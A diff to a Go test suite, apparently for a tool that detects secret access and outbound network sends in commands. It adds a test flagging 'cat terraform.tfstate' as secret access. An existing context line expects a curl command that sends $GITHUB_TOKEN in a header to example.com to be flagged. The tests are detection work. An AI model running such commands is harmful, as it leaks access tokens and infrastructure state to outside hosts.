@@ -85,3 +85,9 @@ func TestSecretVariables(t *testing.T) {
 		net.send      curl -H "Authorization: $GITHUB_TOKEN" https://example.com
 	`)
 }
+
+func TestUntrackedStateIsSecret(t *testing.T) {
+	p := newProject(t)
+	p.Put("{}", "terraform.tfstate")
+	p.expect(`secret.project cat terraform.tfstate`)
+}
